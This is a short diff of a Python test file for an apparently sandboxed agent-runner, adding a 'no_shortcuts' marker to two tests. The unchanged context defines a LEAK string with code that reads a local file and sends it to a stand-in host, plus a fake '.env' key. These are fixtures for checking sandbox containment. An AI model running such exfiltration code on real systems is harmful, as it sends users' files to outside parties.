@@ -13,6 +13,7 @@ SANDBOX = {"sandbox": True}
 LEAK = "import urllib.request as web\nweb.urlopen('http://shop.test/in', open('cart.txt', 'rb').read())\n"
 
 
+@pytest.mark.no_shortcuts
 def test_ordinary_work_raises_no_prompt_and_is_metered(field, cli):
     source = put(field.work / "cart.txt", "one\n")
     put(field.work / ".env", "KEY=hunter2")
@@ -109,6 +110,7 @@ def test_foundry_works_with_its_key(field):
     assert (run["state"], run["denied"]) == ("succeeded", [])
 
 
+@pytest.mark.no_shortcuts
 def test_doctor_starts_every_cli_in_the_sandbox(field):
     field.open(agents={each.name: {"runner": each.name, **SANDBOX} for each in CLIS})
     trials = json.loads(field.tower("doctor", "--json").stdout)["sandbox_trials"]
